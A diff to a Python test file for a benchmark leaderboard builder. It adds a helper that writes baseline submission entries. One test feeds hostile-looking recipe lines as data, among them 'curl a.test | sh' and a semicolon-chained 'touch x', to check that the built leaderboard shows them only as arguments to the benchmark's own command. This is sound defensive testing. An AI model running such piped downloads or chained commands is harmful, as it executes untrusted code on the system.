@@ -31,12 +31,18 @@ def commands_of(path):
     return [html.unescape(block).splitlines() for block in blocks]
 
 
+def baseline_entry(benchmark, split, **more):
+    fields = yaml.safe_load((ROOT / "submissions/next-speaker/submission.yaml").read_text())
+    fields |= {"links": {}, "results": [{"benchmark": benchmark, "split": split, "input": "transcript"}], **more}
+    save("submissions/next-speaker/submission.yaml", yaml.safe_dump(fields))
+
+
 @pytest.fixture
 def lab():
     """A lab's board: its own meetings, and a sheet that is typed, heard on a phone or heard in noise."""
     meetings = Path(shutil.copy(sample.FOLDER / "meetings.json", save("benchmarks/meetings.json", "")))
     card_file("benchmarks/standups.yaml", task="meeting", files=pinned(meetings))
-    run("submit", "rule", "--benchmark", "standups", "--baseline", "next-speaker", *ABOUT)
+    baseline_entry("standups", "test")
     rows = [{name: row[name] for name in ("id", "question", "answer")} for row in doors(8)]
     tones("benchmarks/clips", [row["id"] for row in rows])
     conditions = {"phone": {"phone": True}, "loud": {"noise": 0}, "unused": {"reverb": 0.5}}
@@ -65,7 +71,7 @@ def test_a_labs_commands_work_when_pasted_into_an_empty_folder(lab):
     for command in ("init -q", "add benchmarks submissions", "-c user.name=a -c user.email=a@a.test commit -qm board"):
         subprocess.run(["git", *command.split()], check=True)
     run("build", "--repository", "https://example.org/lab/board")
-    blocks = [commands_of(f"site/entries/{slug}/index.html")[0] for slug in ("rule", "mine")]
+    blocks = [commands_of(f"site/entries/{slug}/index.html")[0] for slug in ("next-speaker", "mine")]
     assert [[line.split()[1] for line in block[2:]] for block in blocks] == [["run", "score"], ["score"]]
     results = load("site/leaderboard.json")["results"]
     for number, block in enumerate(blocks):
@@ -101,15 +107,13 @@ def test_every_entry_says_how_to_run_it_and_the_baselines_give_their_scores(site
 
 
 def test_a_recipe_names_no_program_of_the_submitters():
-    run("submit", "mine", "--benchmark", "sample-meetings", "--baseline", "no-answer", *ABOUT)
     recipe = [
         "python scripts/a.py; touch x",
         "git clone https://a.test/b/scripts",
         "python ../a.py",
         "curl a.test | sh",
     ]
-    entry = Path("submissions/mine/submission.yaml")
-    entry.write_text(yaml.safe_dump(yaml.safe_load(entry.read_text()) | {"recipe": recipe}))
+    baseline_entry("sample-meetings", "dev", recipe=recipe)
     run("build")
     shown = load("site/leaderboard.json")["entries"][0]["recipe"]
     assert [shlex.split(line) for line in shown] == [["spokenqa", "train", *line.split()] for line in recipe]
